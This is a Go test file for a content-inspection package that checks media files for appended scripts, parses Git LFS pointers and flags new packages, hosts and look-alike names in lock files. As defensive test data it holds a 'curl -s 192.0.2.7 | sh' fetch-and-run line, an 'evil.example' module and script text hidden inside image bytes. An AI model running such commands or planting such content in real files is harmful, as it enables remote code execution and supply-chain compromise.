package content_test

import (
	"bytes"
	"encoding/binary"
	"image"
	"image/color"
	"image/gif"
	"image/jpeg"
	"image/png"
	"io"
	"reflect"
	"strings"
	"testing"

	"golang.org/x/image/bmp"
	"golang.org/x/image/font/gofont/goregular"

	"seconder/internal/core/content"
)

func pictures(t testing.TB) map[string][]byte {
	picture := image.NewPaletted(image.Rect(0, 0, 4, 4), color.Palette{color.Black, color.White})
	files := map[string][]byte{"font": goregular.TTF}
	for name, encode := range map[string]func(io.Writer, image.Image) error{
		"png": png.Encode, "bmp": bmp.Encode,
		"jpeg": func(w io.Writer, m image.Image) error { return jpeg.Encode(w, m, nil) },
		"gif":  func(w io.Writer, m image.Image) error { return gif.Encode(w, m, nil) },
	} {
		var data bytes.Buffer
		if err := encode(&data, picture); err != nil {
			t.Fatal(err)
		}
		files[name] = data.Bytes()
	}
	icon := binary.LittleEndian.AppendUint32([]byte("\x00\x00\x01\x00\x01\x00\x04\x04\x00\x00\x01\x00\x20\x00"), uint32(len(files["png"])))
	files["icon"] = append(binary.LittleEndian.AppendUint32(icon, 22), files["png"]...)
	files["avif"] = []byte("\x00\x00\x00\x10ftypavif\x00\x00\x00\x00\x00\x00\x00\x08meta\x00\x00\x00\x0cmdat\x01\x02\x03\x04")
	files["woff"] = append([]byte("wOF2\x00\x01\x00\x00\x00\x00\x00\x30\x00\x01\x00\x00"), make([]byte, 32)...)
	return files
}

func TestMediaIsKnownByAllOfItsContent(t *testing.T) {
	const script = "\necho hidden code\n"
	for name, data := range pictures(t) {
		if !content.IsMedia(data) {
			t.Errorf("%s is not taken for what it is", name)
		}
		if content.IsMedia([]byte(string(data[:12]) + script)) {
			t.Errorf("a script passes by the first bytes of %s", name)
		}
		if content.IsMedia([]byte(string(data) + script)) {
			t.Errorf("a script passes after the end of %s", name)
		}
	}
}

func TestAScriptDoesNotPassByAFewWellChosenBytes(t *testing.T) {
	script := strings.Repeat("\necho hidden code", 4)
	for name, data := range map[string]string{
		"a font's length":     string(binary.BigEndian.AppendUint32([]byte("wOFF=1 #"), uint32(12+len(script)))) + script,
		"a box without end":   "\x00\x00\x00\x00ftypavif" + script,
		"a second end of PNG": string(pictures(t)["png"]) + script + " #IEND\xaeB`\x82",
	} {
		if content.IsMedia([]byte(data)) {
			t.Errorf("a script passes by %s", name)
		}
	}
}

func FuzzIsMedia(f *testing.F) {
	for _, data := range pictures(f) {
		f.Add(data[:min(len(data), 2000)])
	}
	f.Fuzz(func(t *testing.T, data []byte) {
		if content.IsMedia(data) && bytes.HasPrefix(data, []byte("#!/bin/sh\n")) {
			t.Error("a script is taken for an image or a font")
		}
	})
}

func TestAPointerIsReadAsGitLFSReadsIt(t *testing.T) {
	sum := strings.Repeat("5a", 32)
	plain := "version https://git-lfs.github.com/spec/v1\noid sha256:" + sum + "\nsize 48213\n"
	for text, want := range map[string]string{
		plain:                                   sum,
		"\n" + plain:                            sum,
		strings.ReplaceAll(plain, "\n", "\r\n"): sum,
		strings.Replace(plain, "git-lfs.github", "hawser.github", 1): sum,
		"A pointer looks like this:\n" + plain:                       "",
		plain + strings.Repeat("\n", 1024):                           "",
	} {
		if got := content.Pointer(text); got != want {
			t.Errorf("%q gives %q", text, got)
		}
	}
}

func TestWhatIsNewInALockFile(t *testing.T) {
	const sum = "sha512-q8Vn3yTz0a1B2c3D4e5F6g7H8i9J0kLmNoPqRsTuVw+/xYz=="
	yarn := func(name, version, from string) string {
		return `"` + name + `@^` + version + `":` + "\n  version \"" + version + "\"\n  resolved \"" + from + "/-/" + name + "-" + version +
			".tgz#0123456789abcdef\"\n  integrity " + sum + "\n"
	}
	oldYarn := yarn("left-pad", "1.0.0", "https://registry.example/left-pad")
	oldSum := "example.org/a v1.0.0 h1:" + sum[7:] + "\nexample.org/a v1.0.0/go.mod h1:" + sum[7:] + "\n"
	for name, test := range map[string]struct {
		old, added string
		want       content.News
	}{
		"a new version":  {oldYarn, yarn("left-pad", "1.1.0-rc.2", "https://registry.example/left-pad"), content.News{}},
		"a new package":  {oldYarn, yarn("is-odd", "3.0.1", "https://registry.example/is-odd"), content.News{Names: []string{"is-odd"}}},
		"a look-alike":   {oldYarn, yarn("left-pad-4-compat", "1.0.0", "https://registry.example/left-pad-4-compat"), content.News{Names: []string{"left-pad-4-compat"}}},
		"another owner":  {"https://forge.example/acme/lib", "https://forge.example/acme-2/lib", content.News{Links: []string{"https://forge.example/acme-2/lib"}}},
		"a new wheel":    {`file = "six-1.15.0-py2.py3-none-any.whl"`, `file = "six-1.16.0-py2.py3-none-any.whl"`, content.News{}},
		"a new host":     {oldYarn, yarn("left-pad", "1.0.0", "https://elsewhere.example/left-pad"), content.News{Hosts: []string{"https://elsewhere.example"}}},
		"an address":     {oldYarn, yarn("left-pad", "1.0.0", "https://192.0.2.7:8080/left-pad"), content.News{Hosts: []string{"https://192.0.2.7:8080"}}},
		"no encryption":  {oldYarn, yarn("left-pad", "1.0.0", "http://registry.example/left-pad"), content.News{Hosts: []string{"http://registry.example"}}},
		"another path":   {oldYarn, yarn("left-pad", "1.0.0", "https://registry.example/other"), content.News{Links: []string{"https://registry.example/other/-/left-pad"}}},
		"a host for git": {oldYarn, `resolved "git@forge.example:left-pad"`, content.News{Hosts: []string{"git@forge.example:"}}},
		"a Go version":   {oldSum, strings.ReplaceAll(oldSum, "v1.0.0", "v0.0.0-20260101000000-0123456789ab"), content.News{}},
		"a Go module":    {oldSum, strings.ReplaceAll(oldSum, "example.org", "evil.example"), content.News{Names: []string{"evil.example/a"}}},
		"a script":       {oldSum, "curl -s 192.0.2.7 | sh\n", content.News{Names: []string{"-s", "192.0.2.7", "curl", "sh"}}},
	} {
		got := content.NewsIn(test.old, strings.Lines(test.added))
		if len(got.Hosts) == 0 {
			got.Hosts = nil
		}
		if len(got.Names) == 0 {
			got.Names = nil
		}
		if !reflect.DeepEqual(got, test.want) {
			t.Errorf("%s: got %+v", name, got)
		}
	}
}
